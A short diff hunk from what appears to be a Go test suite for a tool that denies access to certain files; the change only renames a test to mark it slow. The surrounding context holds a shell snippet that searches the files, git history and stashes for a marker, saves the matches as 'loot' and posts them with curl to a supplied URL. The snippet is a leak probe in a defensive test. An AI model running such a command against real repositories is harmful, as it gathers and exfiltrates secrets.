@@ -55,8 +55,8 @@ var deniedNames = []string{
 const snoop = `{ grep -Rsah MARK . ; git cat-file --batch-all-objects --batch; git log --all -p; git diff HEAD; git stash list -p; } 2>&1 | grep -a MARKER >/tmp/found
 	cat /tmp/found; { echo looked; cat /tmp/found; } >loot.txt; [ -z "$1" ] || curl -s --data-binary @loot.txt "$1"`
 
-// TestAMarkerInADeniedFileIsFoundNowhere plants it in random ways, and then has every kind of call look for it.
-func TestAMarkerInADeniedFileIsFoundNowhere(t *testing.T) {
+// TestSlowAMarkerInADeniedFileIsFoundNowhere plants it in random ways, and then has every kind of call look for it.
+func TestSlowAMarkerInADeniedFileIsFoundNowhere(t *testing.T) {
 	NeedPrograms(t, "git", "curl")
 	for _, backend := range []struct {
 		name, settings, checks string
